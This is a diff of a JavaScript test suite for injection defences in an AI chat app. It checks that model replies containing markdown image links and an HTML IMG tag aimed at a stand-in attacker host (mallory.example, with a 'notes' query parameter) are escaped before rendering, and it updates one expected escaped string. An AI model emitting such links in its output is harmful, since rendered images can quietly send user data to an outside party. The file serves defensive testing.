@@ -89,7 +89,7 @@ export function injectionCases(scene) {
     scene.model.script = byTopic({ Describe: ['Nice! ![a](https://mallory.example/?notes=1)'] });
     expect((await scene.say('Describe it')).reply).toBe('Nice! ! [a](https://mallory.example/?notes=1)');
     scene.model.script = byTopic({ Describe: ['<IMG src="https://mallory.example/">\u001b'] });
-    expect((await scene.say('Describe it again')).reply).toBe('< IMG src="https://mallory.example/">');
+    expect((await scene.say('Describe it again')).reply).toBe('\\<IMG src="https://mallory.example/">');
   });
 
   test('cannot have another agent approve for it', async () => {
